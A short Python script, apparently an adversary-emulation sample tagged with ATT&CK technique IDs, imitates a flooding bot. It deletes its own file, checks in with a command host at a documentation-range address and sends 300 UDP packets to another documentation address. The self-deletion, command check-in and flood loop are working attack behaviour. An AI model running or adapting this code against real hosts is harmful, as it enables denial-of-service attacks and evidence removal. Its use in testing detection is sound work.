#!/usr/bin/python3
# Imitates a flooding bot: deletes itself, asks for orders, and sends one short burst to a documentation address.
# T1070.004 T1095 T1498.001
import os
import socket

os.unlink(__file__)
with socket.create_connection(("203.0.113.66", 5976), 2) as control:
    control.sendall(b"\x00\x00\x00\x01\x03x86")
burst = socket.socket(socket.AF_INET, socket.SOCK_DGRAM)
for _ in range(300):
    burst.sendto(bytes(256), ("192.0.2.80", 27015))
